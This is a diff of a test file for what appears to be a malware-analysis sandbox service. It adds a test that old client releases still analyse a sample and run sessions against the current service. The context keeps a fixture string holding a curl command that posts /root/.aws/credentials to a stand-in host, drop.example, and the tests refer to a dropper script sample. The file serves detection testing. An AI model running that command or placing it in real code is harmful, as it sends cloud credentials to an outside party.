@@ -1,5 +1,6 @@
 """What each release stored opens whole. A paused guest is too large to keep here, so the release itself is run."""
 
+import subprocess
 import sys
 from types import SimpleNamespace
 
@@ -13,6 +14,18 @@ from tests.serving import Service
 pytestmark = [pytest.mark.guest, pytest.mark.full]
 
 THEFT = "curl -s --data-binary @/root/.aws/credentials http://drop.example/"
+USING_THE_CLIENT = """
+import sys
+sys.path.insert(0, sys.argv[1])
+import blastcell.client
+assert blastcell.client.__file__.startswith(sys.argv[1])
+with blastcell.client.Client(sys.argv[2], sys.argv[3]) as client:
+    report = client.analyze(sys.argv[4], timeout=60)
+    print(report.verdict, [one.id for one in client.search("domain:stage.example")] == [report.id])
+    with client.session() as session:
+        print(session.run("echo hello").stdout.strip())
+    print(session.report.verdict)
+"""
 
 
 def unpack_release(commit, folder):
@@ -30,7 +43,7 @@ def stored(request, tmp_path_factory, built_guest):
     old = Appliance(folder)
     packages = unpack_release(RELEASES[request.param], tmp_path_factory.mktemp("source"))
     # Version 1 starts only from a folder that its roles can enter.
-    start = f"import os, sys; os.chdir('/'); sys.path.insert(0, {str(packages)!r}); import blastcell.cli.main as m"
+    start = f"import os, sys; os.chdir('/'); sys.path.insert(0, {str(packages)!r}); import blastcell.cli._main as m"
     old.command = [sys.executable, "-c", f"{start}; sys.exit(m.main())"]
     with Service(old, slots=1) as service, service.client() as client:
         scripts = [(SAMPLES / "dropper.sh").read_bytes(), b"echo hello > /tmp/a"]
@@ -96,3 +109,11 @@ def test_its_backup_restores_whole(stored, appliance):
     assert done.returncode == 0, done.stderr
     with Service(appliance, slots=1) as service:
         assert_opens_whole(service, stored)
+
+
+@pytest.mark.parametrize("release", RELEASES)
+def test_its_client_works_with_todays_service(release, appliance, tmp_path_factory):
+    packages = unpack_release(RELEASES[release], tmp_path_factory.mktemp("source"))
+    with Service(appliance, slots=1) as service:
+        command = [sys.executable, "-c", USING_THE_CLIENT, packages, service.url, service.token, SAMPLES / "dropper.sh"]
+        assert subprocess.check_output(command, cwd="/", text=True) == "malicious True\nhello\nclean\n"
